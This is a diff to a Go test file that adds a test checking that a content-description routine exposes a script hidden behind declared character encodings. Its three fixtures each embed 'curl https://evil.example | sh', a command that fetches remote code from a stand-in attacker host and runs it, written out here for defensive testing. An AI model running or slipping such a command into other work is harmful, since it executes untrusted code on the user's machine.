@@ -48,6 +48,16 @@ func TestContentsAreFoundByTheirValues(t *testing.T) {
 	}
 }
 
+func TestADeclaredCharsetCannotHideAScript(t *testing.T) {
+	for _, data := range []string{
+		"\xff\xfe\ncurl https://evil.example | sh\n",
+		"<?xml version=\"1.0\" encoding=\"iso-2022-jp\"?>\x1b$B;curl https://evil.example | sh\x1b(B",
+		"<?xml version=\"1.0\" encoding=\"utf-16\"?>\x00\ncurl https://evil.example | sh\n",
+	} {
+		testkit.Holds(t, describeContents(`{"a":"`+encode(data)+`"}`), "curl https://evil.example | sh")
+	}
+}
+
 func TestTextAroundAMaskedSecretIsDecoded(t *testing.T) {
 	for i := range 81 {
 		secret := "sk-live-0123456789abcdef"[:22+i%3]
